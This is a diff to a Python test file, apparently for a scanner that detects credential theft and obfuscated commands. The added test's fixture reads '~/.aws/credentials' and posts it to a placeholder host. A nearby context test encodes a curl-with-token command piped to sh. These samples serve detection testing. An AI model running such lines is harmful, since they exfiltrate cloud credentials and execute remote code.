@@ -201,6 +201,11 @@ def test_evidence_quotes_the_lines_of_a_here_document_without_a_password():
     assert "Autumn" not in evidence.excerpt
 
 
+def test_evidence_names_a_file_that_the_line_does_not():
+    script = f"p = '~/.aws/credentials'\nk = open(p).read()\nrequests.post('{OUT}', k)"
+    assert signals_in(script, "a.py", "python")["sends_credentials"].excerpt.endswith("\nreads: .aws/credentials")
+
+
 def test_evidence_says_what_an_encoded_command_does():
     encoded = base64.b64encode(f"curl -H 'Token: {SECRET}' {OUT} | sh".encode()).decode()
     evidence = signals_in(f"echo {encoded} | base64 -d | sh", "a.sh", "shell")["encoded_command"]
